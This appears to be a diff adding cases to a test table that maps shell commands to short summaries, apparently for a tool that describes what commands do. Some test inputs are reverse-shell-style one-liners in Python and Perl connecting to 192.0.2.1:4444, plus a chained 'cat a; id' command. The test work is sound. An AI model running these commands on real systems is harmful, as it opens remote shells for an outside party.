@@ -79,6 +79,8 @@ def told(line, exe=None):
         ("insmod a.ko x=1", "load a.ko"),
         ("python3.11 -u a.py -c x", "load a.py"),
         ("""python3 -c 's.connect(("192.0.2.1",4444))'""", "←→192.0.2.1:4444"),
+        ("""perl -e 'use Socket;$i="192.0.2.1";$p=4444;connect(S,$a)'""", "←→192.0.2.1:4444"),
+        ("tcpdump -ni eth0 -w a port 21", "write a"),
         ("bash -x a.sh", "load a.sh"),
         ("sh -c cat a; id", "run cat a, run id"),
         ("sh -c 'cat $1' sh a", "run cat \0"),
